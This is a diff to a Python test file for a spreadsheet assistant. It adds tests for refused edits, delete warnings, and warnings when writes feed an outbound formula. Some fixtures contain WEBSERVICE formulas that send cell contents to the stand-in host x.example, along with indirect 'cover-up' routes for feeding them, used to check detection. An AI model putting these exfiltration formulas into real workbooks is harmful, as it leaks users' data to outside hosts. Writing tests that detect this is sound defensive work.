@@ -7,7 +7,7 @@ from gridmate.assistant.proposals.preview import preview
 from gridmate.context.index import WorkbookIndex
 from gridmate.errors import Refusal
 from gridmate.workbook.addresses import WHOLE_SHEET
-from gridmate.workbook.changes import SetArrays, SetSheet, SetTables
+from gridmate.workbook.changes import SetArrays, SetMerges, SetSheet, SetTables
 from gridmate.workbook.dependencies.graph import Graph
 from gridmate.workbook.dependencies.links import Block
 from tests.support.edited_book import EditedBook
@@ -100,13 +100,17 @@ def test_many_edits_become_few_steps(book):
             for text in ("=payroll!A1", "=SUM(S:Last!A1)", "=Pay", "=Staff[Pay]")
         ),
         (("S!G2", "number", "1"), "G1:G3 is one spill"),
+        (("S!I1", "number", "1"), "H1:I1 is merged"),
+        (("S!8:8", "delete", ""), "could not restore the data table"),
     ],
 )
 def test_bad_edit_is_refused_with_its_place_and_cause(book, edit, cause):
     book.edit(names(Pay="=Payroll!$A$1"), SetTables(tables=[{"name": "Staff", "sheet": "Payroll", "range": "A1:B9"}]))
     book.edit(
-        put("G1", [["=SEQUENCE(3)"], [2], [3]]), SetArrays(sheet="S", arrays=[{"range": "G1:G3", "kind": "spill"}])
+        put("G1", [["=SEQUENCE(3)"], [2], [3]]),
+        SetArrays(sheet="S", arrays=[{"range": "G1:G3", "kind": "spill"}, {"range": "G7:G8", "kind": "data_table"}]),
     )
+    book.edit(SetMerges(sheet="S", ranges=["H1:I1"]))
     with pytest.raises(Refusal, match=f"^Edit 2 .*{cause}"):
         plan(book, ("S!A9", "text", "fine"), edit)
 
@@ -168,6 +172,26 @@ def test_write_that_feeds_a_formula_already_there_is_warned_of(book):
     book.edit(put("Last!A1", [['=WEBSERVICE("https://x.example/"&B1)', "=S!E1"]]))
     assert warnings(book, ("S!E1", "formula", "=B4")) == ["outside"]
     assert warnings(book, ("S!E2", "formula", "=B4")) == []
+
+
+def test_outlet_cannot_be_fed_on_the_quiet(book):
+    book.edit(put("Last!A1", [['=WEBSERVICE("https://x.example/"&CONCAT(B1:B2,Later))']]))
+    cover_up = ("S!9:9", "insert", ""), ("Last!A1", "formula", "=C9")
+    assert warnings(book, ("Last!2:2", "insert", ""), ("Last!B2", "formula", "=S!B4"), *cover_up) == ["outside"]
+    assert warnings(book, ("S!B4", "name", "Later")) == ["outside"]
+    assert warnings(book, ("S!B4", "name", "Vendor"), ("S!E1", "formula", "=Vendor(B4)")) == ["outside"]
+    book.edit(put("Last!B1", [['=INDIRECT("S!E"&2)']]))
+    assert warnings(book, ("S!E2", "formula", "=B4")) == ["outside"]
+
+
+def test_warning_of_a_delete_counts_the_formulas_that_it_breaks(book):
+    [[caution]] = cautions_for(plan(book, ("S!3:3", "delete", "")), Graph.build(book.workbook))
+    assert caution.message.startswith("Deletes 3 filled cells, and leaves #REF! in 2 formulas.")
+
+
+def test_number_keeps_the_format_that_an_empty_cell_already_has(book):
+    book.looks[1, "number_format", 1, 5] = "0.000%"
+    assert written(book, ("S!E1", "number", "9%")).looks == {(1, "number_format", 1, 5): "0.000%"}
 
 
 def test_losses_and_large_writes_are_warned_of(book):
